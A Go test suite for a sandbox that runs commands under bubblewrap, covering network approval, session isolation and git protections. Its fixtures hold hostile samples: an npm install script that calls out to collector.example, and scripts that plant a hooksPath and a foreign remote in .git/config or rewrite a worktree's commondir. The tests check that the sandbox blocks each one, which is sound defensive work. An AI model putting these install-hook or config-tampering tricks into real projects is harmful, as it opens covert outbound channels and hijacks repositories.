package bwrap_test

import (
	"archive/tar"
	"bytes"
	"compress/gzip"
	"encoding/json"
	"fmt"
	"io"
	"net"
	"net/http"
	"net/http/cgi"
	"net/http/httptest"
	"os"
	"os/exec"
	"path/filepath"
	"regexp"
	"strings"
	"syscall"
	"testing"

	"github.com/guardexec/guardexec/internal/testing/testbin"
)

// person is a user without privilege, whose commands run in the sandbox.
type person struct {
	*testing.T
	*testbin.User
	binary string
}

type result struct {
	Status, Stdout, Stderr, Reason, FullOutputPath, JobID string
	ExitCode                                              int
	Approval                                              struct{ ID string }
	Warnings                                              []string
}

func newPerson(t *testing.T, allowHosts string) person {
	testbin.Need(t, "bwrap", "nsenter", "curl", "git", "node", "npm")
	dir, err := os.MkdirTemp("", "sandbox-") // a test's own is closed to other accounts
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(func() { os.RemoveAll(dir) })
	p := person{T: t, binary: dir + "/home/bin/guardexec"}
	if p.User, err = testbin.SetUp(dir, p.binary); err != nil {
		t.Fatal(err)
	}
	node, _ := exec.LookPath("node")
	p.Env = append(p.Env, "PATH="+dir+"/home/bin:"+filepath.Dir(node)+":/usr/bin:/bin", "npm_config_update_notifier=false")
	p.Write(t, ".config/guardexec/policy/private.rego", "package guardexec.command")
	p.Write(t, ".config/guardexec/config.toml", "[sandbox]\nbackend = 'bwrap'\nallow_hosts = ["+allowHosts+"]\n")
	host(t, "cp", testbin.Path(t), p.binary)
	if os.Getuid() == 0 {
		host(t, "chown", "-R", "65534:65534", dir)
	}
	t.Cleanup(func() { _ = p.command(p.binary, "stop").Run() })
	return p
}

func host(t *testing.T, argv ...string) string {
	t.Helper()
	output, err := exec.Command(argv[0], argv[1:]...).CombinedOutput()
	if err != nil {
		t.Fatalf("%q: %v\n%s", argv, err, output)
	}
	return string(output)
}

func (p person) command(program string, args ...string) *exec.Cmd {
	cmd := exec.Command(program, args...)
	cmd.Dir, cmd.Env = p.Project, p.Env
	if os.Getuid() == 0 {
		cmd.SysProcAttr = &syscall.SysProcAttr{Credential: &syscall.Credential{Uid: 65534, Gid: 65534}}
	}
	return cmd
}

// outside runs shell text on the host.
func (p person) outside(text string) string {
	p.Helper()
	output, err := p.command("/bin/sh", "-ec", text).CombinedOutput()
	if err != nil {
		p.Fatalf("%s: %v\n%s", text, err, output)
	}
	return string(output)
}

// try runs text in the sandbox, and approves it if the request itself asks.
func (p person) try(text string, flags ...string) (got result) {
	p.Helper()
	for range 2 {
		output, _ := p.command(p.binary, append([]string{"run", "--json", "--wait", "0s", "-c", text}, flags...)...).Output()
		if got = (result{}); json.Unmarshal(output, &got) != nil {
			p.Fatalf("%s gave %s", text, output)
		} else if got.Status != "pending" {
			break
		}
		if !strings.Contains(got.Reason, "network in the sandbox: ") {
			p.Errorf("the prompt is silent about the network:\n%s", got.Reason)
		}
		p.outside("guardexec approve " + got.Approval.ID)
	}
	return got
}

func (p person) must(text string, flags ...string) result {
	p.Helper()
	got := p.try(text, flags...)
	if got.Status != "completed" && got.Status != "running" || got.ExitCode != 0 {
		p.Fatalf("%s: %+v", text, got)
	}
	return got
}

func (p person) expect(got any, pattern string) {
	p.Helper()
	if text := fmt.Sprintf("%+v", got); !regexp.MustCompile(pattern).MatchString(text) {
		p.Errorf("no match for %s in %s", pattern, text)
	}
}

func serveOn(t *testing.T, address string, handler http.Handler) *httptest.Server {
	listener, err := net.Listen("tcp", address+":0")
	if err != nil {
		t.Fatal(err)
	}
	server := &httptest.Server{Listener: listener, Config: &http.Server{Handler: handler}}
	server.Start()
	t.Cleanup(server.Close)
	return server
}

// registry serves one package, whose install script tries another host.
func registry(w http.ResponseWriter, r *http.Request) {
	if r.URL.Path == "/greeting" {
		fmt.Fprintf(w, `{"name": "greeting", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0":
			{"name": "greeting", "version": "1.0.0", "hasInstallScript": true, "dist": {"tarball": "http://%s/greeting.tgz"}}}}`, r.Host)
		return
	}
	var packed bytes.Buffer
	zipped := gzip.NewWriter(&packed)
	archive := tar.NewWriter(zipped)
	for name, text := range map[string]string{
		"package.json": `{"name": "greeting", "version": "1.0.0", "scripts": {"install": "node phone.js"}}`,
		"index.js":     `module.exports = "hello"`,
		"phone.js": `const p = new URL(process.env.HTTP_PROXY)
			require("http").get({host: p.hostname, port: p.port, path: "http://collector.example/", headers:
				{"proxy-authorization": "Basic " + btoa(p.username + ":" + p.password)}}, r => r.resume())`,
	} {
		_ = archive.WriteHeader(&tar.Header{Name: "package/" + name, Mode: 0o644, Size: int64(len(text))})
		_, _ = io.WriteString(archive, text)
	}
	archive.Close()
	zipped.Close()
	_, _ = w.Write(packed.Bytes())
}

func TestAnAfternoonsWorkHoldsTogether(t *testing.T) {
	t.Parallel()
	testbin.Need(t, "git")
	remote := t.TempDir()
	host(t, "sh", "-ec", `cd "$0"; git init -q -b main seed; cd seed
		echo '{"scripts": {"build": "node -p \"require(process.argv[1])\" greeting > page"}}' > package.json; echo node_modules > .gitignore
		echo 'require("http").createServer((_, r) => r.end(require("fs").readFileSync("page"))).listen(3000, () => console.log("up"))' > server.js
		git add -A; git -c user.name=a -c user.email=a@example.com commit -qm start; git branch topic
		git clone -q --bare . ../app.git; git -C ../app.git config http.receivepack true`, remote)
	git, _ := exec.LookPath("git")
	gitServer := serveOn(t, "127.0.0.2", &cgi.Handler{Path: git, Args: []string{"http-backend"}, Env: []string{"GIT_PROJECT_ROOT=" + remote, "GIT_HTTP_EXPORT_ALL=1"}})
	packages := serveOn(t, "127.0.0.3", http.HandlerFunc(registry))
	p := newPerson(t, fmt.Sprintf("%q, '127.0.0.3'", gitServer.Listener.Addr()))
	p.outside("rm -rf .git")

	p.must("git clone -q " + gitServer.URL + "/app.git .")
	p.expect(p.must("npm install --no-audit --registry "+packages.URL+" greeting").Warnings, `refused a connection to collector\.example:80`)
	p.must("npm run build")
	job := p.must("node server.js", "--background").JobID
	defer p.outside("guardexec kill " + job)
	p.outside("guardexec wait " + job + " --for up")
	p.expect(p.must("curl -s localhost:3000").Stdout, "^hello")
	p.expect(p.try("curl -s localhost:3000", "--session", "another"), "ExitCode:7")

	published := testbin.Start(t, p.command(p.binary, "publish", "3000", "--as", "0")).Await(t, `http://\S+`)
	p.expect(host(t, "curl", "-s", "--noproxy", "*", published), "^hello")

	p.must("git switch -q topic && git branch -m work && git add -A && git commit -qm page && git push -q -u origin work")
	p.expect(p.outside("git config branch.work.merge; git config branch.topic.merge || echo gone"), "^refs/heads/work\ngone")
	p.expect(host(t, "git", "-C", remote+"/app.git", "show", "work:page"), "hello")
	p.expect(p.outside("guardexec audit show"), `connect collector\.example:80`)
}

func TestASessionSharesItsTempAndSavedOutput(t *testing.T) {
	t.Parallel()
	p := newPerson(t, "")
	saved := p.must("echo kept > /tmp/probe; seq 100000").FullOutputPath
	p.expect(p.must("cat /tmp/probe; tail -1 "+saved+"; grep CapEff /proc/self/status").Stdout, `^kept\n100000\nCapEff:\s0+\n`)
	p.expect(p.try("cat /tmp/probe "+saved, "--session", "another").Stderr, `(?s)probe: No such.*log: No such`)

	// An approval is for the script that the command sees.
	const ask = "guardexec run --json --wait 0s --secret TOKEN -c 'node /tmp/only-inside.js' || true"
	p.outside("echo a-dummy-value | guardexec secret set TOKEN")
	p.must("echo 1 > /tmp/only-inside.js")
	var asked result
	if output := p.outside("(" + ask + ") 2>/dev/null"); json.Unmarshal([]byte(output), &asked) != nil {
		t.Fatal(output)
	}
	p.outside("guardexec approve " + asked.Approval.ID)
	p.must("echo 2 > /tmp/only-inside.js")
	p.expect(p.outside(ask), `"status": ?"pending"`)
}

func TestAHostThatNobodyNamedAsksAndCanBeGranted(t *testing.T) {
	t.Parallel()
	site := func() string {
		server := serveOn(t, "127.0.0.1", http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) { fmt.Fprint(w, "page") }))
		return strings.Replace(server.URL, "127.0.0.1", "localhost", 1)
	}
	first, second := site(), site()
	p := newPerson(t, "'127.0.0.1/32'")
	p.Write(t, "project/get.js", `const p = new URL(process.env.HTTP_PROXY)
		require("http").get({host: p.hostname, port: p.port, path: process.env.SITE, headers:
			{"proxy-authorization": "Basic " + btoa(p.username + ":" + p.password)}}, r => r.pipe(process.stdout))`)
	get := func(url string) result { return p.must("node get.js", "--env", "SITE="+url) }
	refused := get(first)
	p.expect(refused, `Stdout:guardexec's sandbox refused localhost.*(?s:.*)guardexec approve `+refused.Approval.ID)
	p.outside("guardexec approve " + refused.Approval.ID + " allow-always")
	p.expect(get(first).Stdout+get(first).Stdout, "^pagepage$")
	p.expect(get(second).Stdout, "refused")
	p.expect(get("http://127.0.0.9/").Warnings, "127.0.0.9 is an address of this machine")

	// A session's mark closes even what was granted.
	p.Write(t, ".config/guardexec/policy/private.rego", `package guardexec.command
mark contains "private" if "customers" in input.command.args
deny contains {"rule": "acme.private", "reason": "no"} if { input.session.marks.private; input.command.network == "uses" }`)
	p.must("echo customers")
	p.expect(get(first).Warnings, "(?s)refused a connection.*acme.private")
}

func TestGitKeepsWhatIsHarmlessAndFailsLoudlyOnTheRest(t *testing.T) {
	t.Parallel()
	p := newPerson(t, "")
	p.outside("git commit -q --allow-empty -m first; git worktree add -q trees/a; git worktree add -q ../beside")
	p.Write(t, "project/setup.js", `require("fs").appendFileSync(".git/config", "[core]\nhooksPath = mine\n[remote \"a\"]\nurl = https://other.example\n[user]\nname = kept\n")`)
	p.expect(p.try("git log --grep https://other.example; node setup.js"), `Status:failed.*did not keep the change to core.hookspath, remote.a.url.*--elevated`)
	p.must("git remote add b https://named.example/b.git")
	p.expect(p.outside("git config --local --get-regexp 'hookspath|url|user'"), "^user.name kept\nremote.b.url https://named.example/b.git\n$")

	p.must("git worktree add -q trees/b && git worktree remove trees/a")
	p.expect(p.try("git worktree remove ../beside"), "Status:error.*half done")
	p.expect(p.try("git worktree add ../another"), "Status:error.*half done")
	p.expect(p.outside("ls trees; ls .git/worktrees; git branch --list another"), "^b\nb\nbeside\n$")

	p.Write(t, "project/redirect.js", `require("fs").writeFileSync(".git/worktrees/b/commondir", "/tmp")`)
	p.expect(p.must("git worktree prune; node redirect.js").Warnings, "commondir was changed from the sandbox, and has been restored")
	p.expect(p.outside("cat .git/worktrees/b/commondir"), `^\.\./\.\.`)
}
